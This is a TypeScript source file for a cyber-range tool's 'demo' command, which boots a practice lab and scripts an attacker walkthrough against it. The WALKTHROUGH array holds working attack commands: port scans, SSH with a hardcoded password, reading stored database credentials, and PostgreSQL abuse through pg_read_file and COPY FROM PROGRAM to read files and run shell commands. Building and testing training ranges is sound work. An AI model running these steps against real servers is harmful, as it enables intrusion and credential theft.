import { stripVTControlCharacters } from 'node:util';
import type { Command } from '@commander-js/extra-typings';
import { verifyLocation } from '../../../core/analysis/review/review.ts';
import { StudioError } from '../../../core/base/errors.ts';
import { shippedPath } from '../../../core/base/installation.ts';
import { within } from '../../../core/base/waiting.ts';
import type { Binding } from '../../../core/format/record/binding.ts';
import type { RunningRange } from '../../../core/run/running-range.ts';
import { print, printable } from '../../output/print.ts';
import { cancellable, showProgress } from '../../output/run-progress.ts';
import { ownJob } from '../../runs/owner.ts';
import { sweepAtStart } from '../launcher.ts';
import { scoreText } from '../score-text.ts';
import { verdictSummary } from '../verdict-text.ts';

const COMMAND_TIMEOUT_MS = 60_000;
const PROMPT = /agent@attacker:~\$ $/;

/** The walkthrough uses only clients that the servers' image has, and the attack box is the slowest to make. */
const STAND_INS = { attack: 'debian-server' };

const SECRET = /\b[0-9a-f]{32}\b/;
const ON_WEB = 'sshpass -p sunshine ssh -qo StrictHostKeyChecking=no webops@10.80.10.10';
const ON_DB = 'PGPASSWORD=tide-table-47 psql -h 10.80.20.10 -U shop';

/** What the attacker types, what must come back, and the goal that this is submitted to. */
const WALKTHROUGH: [command: string, expected: RegExp, goal?: string][] = [
  ['nc -zv -w 2 10.80.20.10 5432', /succeeded/],
  ['nc -zv -w 2 10.80.20.10 22', /timed out/],
  ['curl -s 10.80.10.10 | grep h1', /Ask webops/],
  [`${ON_WEB} cat .pgpass`, /tide-table/],
  [`${ON_WEB} cat flag.txt; echo`, SECRET, 'web-login'],
  [`${ON_DB} -c 'TABLE orders' | cat`, /\(3 rows\)/],
  [`${ON_DB} -Atc "SELECT pg_read_file('/srv/exports/master-card.txt')"`, SECRET, 'gift-cards'],
  [
    `${ON_DB} -qAtc "CREATE TEMP TABLE t (x text); COPY t FROM PROGRAM 'cat /var/lib/postgresql/token'; TABLE t"`,
    SECRET,
    'db-shell',
  ],
];

async function walkThrough(held: RunningRange): Promise<void> {
  const session = await held.openTerminal({ cols: 180, rows: 30 });
  const output = held.terminals.output(session);
  const untilPrompt = async (): Promise<string> => {
    let text = '';
    while (!PROMPT.test(stripVTControlCharacters(text))) {
      const next = await within(COMMAND_TIMEOUT_MS, output.next());
      if (!next || next.done) break;
      text += next.value;
    }
    return stripVTControlCharacters(text).replaceAll('\r', '').replace(/.*$/, '');
  };
  await untilPrompt();
  for (const [command, expected, goal] of WALKTHROUGH) {
    held.terminals.write(session, `${command}\r`);
    const transcript = await untilPrompt();
    print(printable(`attacker$ ${transcript.trimEnd()}`));
    const [found] = expected.exec(transcript.slice(command.length)) ?? [];
    const reply = found && goal && (await held.session?.submit(goal, found));
    if (reply) print(`submit ${goal}: ${reply.outcome}`);
    if (found) continue;
    const hint =
      'Run `range-studio doctor`, and check that examples/dmz-pivot has not been edited.';
    throw new StudioError(
      'demo-failed',
      `\`${command}\` did not give what the example promises.`,
      hint,
    );
  }
}

async function runExample(signal: AbortSignal): Promise<Binding> {
  print(
    '1. Build the example dmz-pivot, prove it solvable, and boot it. The first time, its base images take a few minutes. To save some, the attacker boots debian-server here, without the attack tools.',
  );
  const path = shippedPath('examples', 'dmz-pivot');
  const job = await ownJob(
    {
      path,
      mode: 'run',
      buildFirst: true,
      challenge: 'pivot',
      asAnotherCopy: true,
      images: STAND_INS,
    },
    { onEvent: showProgress, signal },
  );
  try {
    const { failure } = (await job.settled).run;
    if (failure) throw StudioError.from(failure);
    print(
      '\n2. Play its challenge in a terminal on the attacker. The router lets only tcp/5432 through to the database.',
    );
    await walkThrough(job.running);
    print('\n3. Score the run from its evidence, stop the range and seal its record.');
    print(scoreText(await job.play.score()));
    await job.stop('finished');
  } finally {
    await job.stop();
    signal.throwIfAborted();
  }
  const binding = await job.stop();
  if (binding) return binding;
  throw new StudioError(
    'record-unsealed',
    'The record could not be sealed.',
    'Run `range-studio doctor`.',
  );
}

export function register(program: Command): void {
  program
    .command('demo')
    .description('build, play, score, seal and verify the example, with no window')
    .action(async () => {
      await sweepAtStart();
      const { location, seals } = await cancellable(runExample);
      print('\n4. Verify the record against its binding, which was kept outside it.');
      const report = await verifyLocation(location, { expectSeals: seals });
      print(`${location}\n\n${verdictSummary(report)}`);
      if (!report.ok) process.exitCode = 1;
    });
}
